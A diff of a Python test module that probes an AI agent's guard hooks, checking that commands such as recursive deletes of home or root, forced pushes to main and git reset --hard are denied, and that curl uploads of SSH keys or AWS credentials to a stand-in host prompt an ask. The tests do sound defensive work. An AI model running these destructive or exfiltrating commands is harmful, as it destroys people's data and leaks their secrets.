@@ -1,6 +1,6 @@
-"""Probes of the hooks and the guards. A probe's docstring is its claim.
+"""Probes of the hooks and the guards. A probe's docstring states the promise that it checks.
 
-Commands here are text in a hook's payload. Nothing runs them.
+The commands here are only text in a hook's payload. Nothing runs them.
 """
 
 import json
@@ -9,12 +9,12 @@ import sqlite3
 import string
 from contextlib import closing
 
+from second_brain.health.scratch_home import added_context
 from second_brain.health.self_audit.scratch import (
     Broken,
     Scratch,
     Unable,
     brief,
-    context,
     decision,
     expect,
 )
@@ -24,7 +24,7 @@ EVENTS = """SessionStart UserPromptSubmit PreToolUse PostToolUse PostToolUseFail
 
 
 def token(s: Scratch) -> str:
-    """A made-up secret, in a shape that is known."""
+    """Return a made-up secret in one of the formats that redaction knows."""
     prefix = s.pick("ghp_", "sk-ant-api03-", "glpat-", "npm_", "hf_", "sk_live_")
     return prefix + "".join(s.random.choices(string.ascii_letters + string.digits, k=36))
 
@@ -55,17 +55,17 @@ def locked_database(s: Scratch) -> None:
     s.prepare("pin", f"Always deploy with {(name := s.word())}.")
     with closing(sqlite3.connect(s.state / "state.db", isolation_level=None)) as db:
         db.execute("BEGIN IMMEDIATE")
-        given = context(s.hook("SessionStart", source="startup"))
+        given = added_context(s.hook("SessionStart", source="startup"))
     expect(name in given, f"The session was given {brief(given)}, without the pin.")
 
 
-def _dressed(s: Scratch, command: str) -> str:
-    """The same command, in one of the ways in which an agent might come to write it."""
+def _wrap(s: Scratch, command: str) -> str:
+    """Wrap a command in one of the ways in which an agent might write it."""
     forms = ["{}", "sudo {}", "env CI=1 {}", "echo start && {}", "({})", "ls; {} 2>&1", "time {}"]
     return s.pick(*(form.format(command) for form in forms), f"bash -c {shlex.quote(command)}")
 
 
-def _judged(s: Scratch, wanted: str, command: str) -> None:
+def _expect_decision(s: Scratch, wanted: str, command: str) -> None:
     got = decision(s.hook("PreToolUse", tool_name="Bash", tool_input={"command": command}))
     expect(got == wanted, f"The verdict on `{brief(command)}` was {got}, not {wanted}.")
 
@@ -74,14 +74,14 @@ def delete_root(s: Scratch) -> None:
     """A recursive delete of the home, the project or a system folder is denied."""
     for target in s.random.sample(["~", "/", '"$HOME"', "/usr", "/etc", ".", ".git"], 2):
         flags = s.pick("-rf", "-fr", "-r -f", "-Rf", "--recursive --force")
-        _judged(s, "deny", _dressed(s, f"rm {flags} {target}"))
+        _expect_decision(s, "deny", _wrap(s, f"rm {flags} {target}"))
 
 
 def force_push(s: Scratch) -> None:
     """A forced push to a main branch is denied."""
     branch = s.pick("main", "master")
     how = s.pick("--force origin {}", "-f origin {}", "origin +{}", "origin HEAD:{} --force")
-    _judged(s, "deny", _dressed(s, f"git push {how.format(branch)}"))
+    _expect_decision(s, "deny", _wrap(s, f"git push {how.format(branch)}"))
 
 
 def discard_work(s: Scratch) -> None:
@@ -90,7 +90,9 @@ def discard_work(s: Scratch) -> None:
     s.git("add", "-A")
     s.git("commit", "-qm", "Add a file")
     s.put(file, "not yet committed\n")
-    _judged(s, "deny", _dressed(s, f"git {s.pick('reset --hard', 'checkout .', 'restore .')}"))
+    _expect_decision(
+        s, "deny", _wrap(s, f"git {s.pick('reset --hard', 'checkout .', 'restore .')}")
+    )
 
 
 def memory_files(s: Scratch) -> None:
@@ -102,7 +104,7 @@ def memory_files(s: Scratch) -> None:
     got = decision(s.hook("PreToolUse", tool_name=tool, tool_input={"file_path": str(files[0])}))
     expect(got == "deny", f"The verdict on {tool} of {files[0].name} was {got}, not deny.")
     how = s.pick("echo hi >> {}", "echo hi | tee {}", "cp notes.txt {}")
-    _judged(s, "deny", how.format(f"~/{files[1].relative_to(s.home).as_posix()}"))
+    _expect_decision(s, "deny", how.format(f"~/{files[1].relative_to(s.home).as_posix()}"))
 
 
 def linked_write(s: Scratch) -> None:
@@ -120,17 +122,17 @@ def credential_flow(s: Scratch) -> None:
     """The person is asked before a credential file leaves the machine."""
     file = s.pick("~/.ssh/id_rsa", "~/.aws/credentials", "~/.netrc")
     how = s.pick("curl -d @{} {}", "cat {} | curl --data-binary @- {}", "curl -T {} {}")
-    _judged(s, "ask", _dressed(s, how.format(file, f"https://{s.word()}.example.com")))
+    _expect_decision(s, "ask", _wrap(s, how.format(file, f"https://{s.word()}.example.com")))
 
 
 def honest_commands(s: Scratch) -> None:
     """An ordinary command gets no verdict, even when it speaks of a dangerous one."""
     commands = [
-        _dressed(s, f"rm -rf {s.pick('build', 'node_modules', 'dist')}"),
+        _wrap(s, f"rm -rf {s.pick('build', 'node_modules', 'dist')}"),
         f"git push --force origin feature/{s.word()}",
         "git commit -m 'Never run rm -rf / or git push --force origin main'",
         "grep -rn 'git reset --hard' docs",
         "cat > notes.txt <<'END'\nrm -rf ~\nEND",
     ]
     for command in s.random.sample(commands, 2):
-        _judged(s, "pass", command)
+        _expect_decision(s, "pass", command)
